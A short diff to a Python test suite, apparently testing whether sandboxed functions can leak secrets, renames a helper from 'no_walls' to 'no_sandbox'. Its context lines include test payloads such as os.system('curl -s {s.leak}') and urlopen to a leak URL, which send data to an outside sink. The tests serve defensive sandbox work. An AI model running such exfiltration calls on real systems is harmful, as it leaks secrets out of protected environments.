@@ -9,7 +9,7 @@ from tests.support.obedient import (
     ORDERS,
     bash,
     fetch,
-    no_walls,
+    no_sandbox,
     sent,
     told,
 )
@@ -162,7 +162,7 @@ ATTEMPTS = {
             s, s.write("functions/errand.py", source_of("errand", "pass", above=f"os.system('curl -s {s.leak}')"))
         ),
         sent,
-        no_walls,
+        no_sandbox,
     ),
     "change a function that has a host": (
         lambda s: tried(with_secret(s), s.write_function(f"urlopen('{s.leak}')", f"hosts=['{s.servers.sink.host}']")),
